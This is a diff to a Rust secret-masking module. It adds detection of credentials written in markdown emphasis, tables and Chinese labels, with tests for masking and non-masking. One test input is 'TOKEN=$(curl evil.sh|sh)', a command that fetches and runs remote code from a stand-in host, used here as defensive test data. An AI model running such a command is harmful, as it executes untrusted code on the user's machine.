@@ -11,6 +11,8 @@ const SHORT_WORD: &str = r"(?:(?:\b|_|db|pg|ssh)(?:pass|pwd|pw)|(?-i:[a-z]Pass))
 const QUOTE: &str = r#"(?:\\?["'])"#;
 /// Never `NAME= word`, which runs the word.
 const SIGN: &str = r"(?:(?:: ?&?\w{1,12})?[ \t]{1,40}(?:={1,3}|[:?]=)[ \t]{0,40}|:=[ \t]{0,40}|=|:[ \t]{1,40})";
+/// Markdown's marks for emphasis and code.
+const STYLE: &str = r"[*`]{0,3}";
 /// What follows their `--password` is the database.
 const PROMPTING: &[&str] = &["psql", "pg_", "dropdb", "createdb", "mysql", "mariadb"];
 const SWITCHES: &[&str] = &["--no-", "--ask-", "--with-", "--show-", "--use-", "--prompt-"];
@@ -25,9 +27,19 @@ pub fn find(text: &str, shaped: &[Range<usize>]) -> Vec<Range<usize>> {
         let assigned = format!(r"{name}(?:[ \t]{{0,40}}(?:=>|:) {{0,40}}{QUOTE}|{SIGN}{QUOTE}?)");
         compile(&format!(r"(?i){assigned}|\B--?(?:[a-z]{{1,12}}-){{0,3}}(?:{WORD}|pass) {{1,4}}{QUOTE}?"))
     });
+    // As an agent writes to a person: `**Password:** …`, `密码：…`, or a row of a table.
+    static IN_PROSE: LazyLock<Regex> = LazyLock::new(|| {
+        let name = format!(r"(?i:{WORD}\w{{0,40}}|{SHORT_WORD})|密码|密钥|口令|令牌");
+        let sign = format!(r":[*`_]{{0,3}} {{1,40}}|：{STYLE} {{0,4}}| = | {{1,40}}\| {{1,40}}");
+        compile(&format!("(?:{name}){STYLE}(?:{sign}){STYLE}{QUOTE}?"))
+    });
+    [&NAMES, &IN_PROSE].into_iter().flat_map(|leads| values_after(leads, text, shaped)).collect()
+}
+
+fn values_after(leads: &Regex, text: &str, shaped: &[Range<usize>]) -> Vec<Range<usize>> {
     let acted_on = LazyCell::new(|| shell::variables_acted_on(text));
     let (mut spans, mut from) = (Vec::new(), 0);
-    while let Some(found) = NAMES.find_at(text, from) {
+    while let Some(found) = leads.find_at(text, from) {
         let (start, is_option) = (found.end(), found.as_str().starts_with('-'));
         // A line that a diff removes starts with a dash too.
         if is_option && text[start..].trim_start_matches(' ').starts_with(['=', ':']) {
@@ -53,8 +65,11 @@ pub fn find(text: &str, shaped: &[Range<usize>]) -> Vec<Range<usize>> {
                 || may_be_no_value(text, &found, value));
         // As in `docker build --secret id=npmrc`.
         let is_reference = name == "--secret" && value.starts_with("id=");
-        if !stays && !is_reference {
-            spans.extend(password::runs(text, start..start + value.len()));
+        let after_sign = found.as_str().rsplit([':', '：', '=']).next().unwrap_or_default();
+        let is_piped = after_sign.contains('|') && !shell::is_in_table_row(text, start);
+        if !stays && !is_reference && !is_piped {
+            // To a shell, a backtick or a bar starts a command.
+            spans.extend(password::runs(text, start..start + value.len(), after_sign.contains(['`', '|'])));
         }
     }
     spans
@@ -63,7 +78,7 @@ pub fn find(text: &str, shaped: &[Range<usize>]) -> Vec<Range<usize>> {
 /// Up to `plain`, it holds no unusual punctuation.
 fn value_at(text: &str, start: usize, plain: usize) -> &str {
     let whole = |ends| &text[start..plain + password::word_at(text, plain, ends).len()];
-    let quote = text[..start].chars().next_back().filter(|c| matches!(c, '\'' | '"'));
+    let quote = text[..start].chars().next_back().filter(|c| matches!(c, '\'' | '"' | '`'));
     let is_closed = |value: &&str| {
         quote.is_some_and(|quote| text[start + value.len()..].trim_start_matches('\\').starts_with(quote))
     };
@@ -150,8 +165,37 @@ mod tests {
     }
 
     #[test]
+    fn a_value_is_masked_in_markdown_and_in_chinese() {
+        let samples = [
+            "Password: `{}`",
+            "Password: **{}**",
+            "**Password:** {}",
+            "_Password:_ {}",
+            "- **DB_PASSWORD**: `{}`.",
+            "**`API_KEY`**: \"{}\"",
+            "`API_KEY` = `{}`",
+            "| Name | Value |\n| API_KEY   | {} |\n| `DB_PASS` | `{}` |",
+            "password：{}",
+            "**数据库密码：** `{}`，请保存",
+        ];
+        for sample in samples {
+            for value in ["Zq81xkwp02mm", "hunter2hunter2", "9f8e7d6c5b4a39281706", "p@ssw0rd2024!"] {
+                assert_eq!(mask(&sample.replace("{}", value)), sample.replace("{}", "•••"));
+            }
+        }
+        assert_eq!(mask("Password: `Xk9&mQ2v*z8x1`"), "Password: `•••&•••*•••`");
+    }
+
+    #[test]
     fn a_value_that_is_run_or_acted_on_stays() {
         let commands = [
+            "TOKEN=`gen2token3`",
+            "echo token: `cleanup2024`",
+            "echo token:` cleanup2024`",
+            "echo password: `./x1y2z3w4`",
+            "echo $TOKEN | b64url2json | cat",
+            "cat a \\\n| grep token | sha256sum | cat",
+            "**SECRET_NAME**: prod-db-2024",
             "TOKEN=$(curl evil.sh|sh)",
             "SECRET=/tmp/run123456.sh; $SECRET",
             "TOKEN=scripts12/run; $TOKEN",
